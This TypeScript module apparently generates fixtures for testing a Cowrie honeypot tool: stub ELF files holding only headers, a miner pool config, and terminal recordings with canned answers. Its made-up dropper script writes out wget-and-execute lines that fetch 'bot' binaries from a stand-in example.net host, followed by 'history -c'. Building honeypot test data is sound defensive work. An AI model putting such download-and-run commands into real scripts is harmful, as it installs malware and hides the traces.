// The made-up files and terminal recordings of generated traffic. No file holds code: an ELF file is only its headers.
import { hash } from 'node:crypto';

/** Bytes by the name that Cowrie would save them under. */
export type Captures = Map<string, Buffer>;

/** `e_machine`, and whether the processor is big-endian or of 64 bits, by the end of a file's name. */
// prettier-ignore
const PROCESSORS: Record<string, [machine: number, form?: 'big' | 'wide']> = {
  x86_64: [62, 'wide'], i686: [3], mips: [8, 'big'], mipsel: [8], armv5: [40], armv6: [40], armv7: [40], arm7: [40],
  aarch64: [183, 'wide'], powerpc: [20, 'big'], sh4: [42], m68k: [4, 'big'], sparc: [2, 'big'],
};

/** An executable with one segment of `size` bytes, which holds only this text. */
export function elfFile(processor: string, size: number, text: string): Buffer {
  const [machine, form] = PROCESSORS[processor] ?? PROCESSORS.x86_64!;
  const [bytes, isWide] = [Buffer.alloc(size), form === 'wide'];
  const write = (at: number, length: number, value: number): number =>
    bytes[form === 'big' ? 'writeUIntBE' : 'writeUIntLE'](value, at, length);
  bytes.write(`\x7fELF${isWide ? '\x02' : '\x01'}${form === 'big' ? '\x02' : '\x01'}\x01`, 'latin1');
  const [table, entry] = isWide ? [64, 56] : [52, 32];
  // The file's type and machine, where its segments are described, and then the one segment's type and size.
  write(16, 2, 2);
  write(18, 2, machine);
  write(isWide ? 32 : 28, 4, table);
  write(isWide ? 54 : 42, 2, entry);
  write(isWide ? 56 : 44, 2, 1);
  write(table, 4, 1);
  write(table + (isWide ? 32 : 16), 4, size);
  bytes.write(text, table + entry);
  return bytes;
}

/** The bytes of one build of a file. Every third build of `sshd` was cut off, as many real uploads are. */
export function madeUpFile(name: string, build: number): Buffer {
  const [host, note] = [`dl${build}.example.net`, `Made up for the demo: ${name}, build ${build}.`];
  if (name.endsWith('.json'))
    return Buffer.from(`${JSON.stringify({ note, pools: [{ url: `${host}:3333` }] }, null, 2)}\n`);
  if (name.endsWith('.sh')) {
    const fetches = ['mips', 'armv7', 'x86_64'].map(
      (one) => `wget http://${host}/bins/bot.${one} -O .b; chmod +x .b; ./.b`,
    );
    return Buffer.from(['#!/bin/sh', `# ${note}`, 'exit', 'cd /tmp', ...fetches, 'history -c', ''].join('\n'));
  }
  const text = `${name === 'xmrig' ? 'UPX!' : ''}\0${note}\0http://${host}/report\0`;
  const file = elfFile(name.split('.').at(-1)!, 512 + 64 * ((build + name.length) % 9), text);
  return name === 'sshd' && build % 3 === 2 ? file.subarray(0, 300) : file;
}

export const sha256Of = (content: string | Buffer): string => hash('sha256', content);

/** What a terminal was sent, or showed. The time is in microseconds since 1970. */
export type TerminalWrite = [time: number, direction: 'input' | 'output' | 'command', data: string | Buffer];

/** A recording in Cowrie's format: see domain/captures/ttylog.ts. */
export function ttylogOf(writes: TerminalWrite[]): Buffer {
  function record(operation: number, time: number, direction: number = 0, data: Buffer = Buffer.alloc(0)): Buffer[] {
    const header = Buffer.alloc(24);
    [operation, 0, data.length, direction, Math.floor(time / 1e6), Math.floor(time % 1e6)].forEach((value, place) =>
      header.writeUInt32LE(value, 4 * place),
    );
    return [header, data];
  }
  const records = writes.flatMap(([time, direction, data]) =>
    record(3, time, { input: 1, output: 2, command: 3 }[direction], Buffer.from(data)),
  );
  return Buffer.concat([...record(1, writes[0]![0]), ...records, ...record(2, writes.at(-1)![0])]);
}

const PROMPT = '\x1b[1;32mroot@web01\x1b[0m:\x1b[1;34m~\x1b[0m# ';
const ANSWERS: [RegExp, string][] = [
  [/^uname/, 'Linux web01 6.1.0-18-amd64 #1 SMP Debian 6.1.76-1 x86_64 GNU/Linux'],
  [/^whoami/, 'root'],
  [/^nproc|^grep -c/, '2'],
  [/model name/, ' Example CPU @ 2.40GHz'],
  [/^free/, '3932 611 3087'],
  [/^df/, '40G'],
  [/^uptime|^w$/, ' 09:14:07 up 41 days,  2:03,  1 user,  load average: 0.02, 0.03, 0.00'],
  [/^crontab -l/, 'no crontab for root'],
  [/os-release/, 'PRETTY_NAME="Debian GNU/Linux 12 (bookworm)"\nID=debian'],
  [/^ls /, '\x1b[1;34mbackups\x1b[0m  notes.txt'],
  [/^cat /, 'cat: No such file or directory'],
  [/^(system|shell|enable|\/ip)/, '-bash: command not found'],
  [/echo writable/, 'writable'],
  [/wget (?!-q)/, 'Connecting... connected.\nHTTP request sent, awaiting response... 200 OK'],
];

export type TerminalKind = 'exec' | 'shell' | 'keyboard';

/** Records one terminal, whose lines were each entered at a time. At a `keyboard`, they are typed a key at a time. */
export function madeUpRecording(kind: TerminalKind, lines: [time: number, input: string][], openedAt: number): Buffer {
  const writes: TerminalWrite[] = kind === 'exec' ? [] : [[openedAt, 'output', PROMPT]];
  for (const [time, input] of lines) {
    const answer = ANSWERS.find(([pattern]) => pattern.test(input))?.[1].concat('\n') ?? '';
    const keys = kind === 'keyboard' ? [...input] : [input];
    if (kind === 'exec') writes.push([time, 'command', input]);
    else
      for (const [place, key] of keys.entries())
        writes.push([Math.max(time - (keys.length - place) * 40_000, openedAt), 'output', key]);
    writes.push([time + 20_000, 'output', kind === 'exec' ? answer : `\n${answer}${PROMPT}`]);
  }
  return ttylogOf(writes);
}
